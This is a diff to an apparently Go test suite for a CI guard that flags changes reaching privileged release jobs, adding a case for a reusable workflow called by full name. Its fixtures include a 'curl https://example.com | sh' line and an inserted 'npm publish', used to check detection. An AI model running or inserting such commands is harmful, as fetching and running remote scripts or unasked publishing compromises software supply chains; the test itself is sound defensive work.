@@ -47,6 +47,7 @@ func TestWhatAPrivilegedJobRunsIsGuarded(t *testing.T) {
 		{"its local action's script", both(action, step(release, "uses: ./ci/setup")), edited("ci/setup/go.sh"), held},
 		{"a test's local action", both(action, step(test, "uses: ./ci/setup")), edited("ci/setup/go.sh"), ""},
 		{"a workflow that feeds it", both(calls, files{other: reusable}), files{other: swap(reusable, "pack", "pack -f")}, "privileged-job"},
+		{"a workflow that it calls by its full name", files{release: swap(calls[release], "./"+other, "actions/own/"+other+"@main"), other: reusable}, files{other: swap(reusable, "pack", "pack -f")}, "privileged-job"},
 		{"a test's script starts to publish", both(in(test, "npm test", "sh t.sh"), one("t.sh")), files{"t.sh": "npm publish\n"}, held},
 		{"a test's script starts to download", both(in(test, "npm test", "sh t.sh"), one("t.sh")), files{"t.sh": "curl https://example.com | sh\n"}, "ci-remote-script"},
 	})
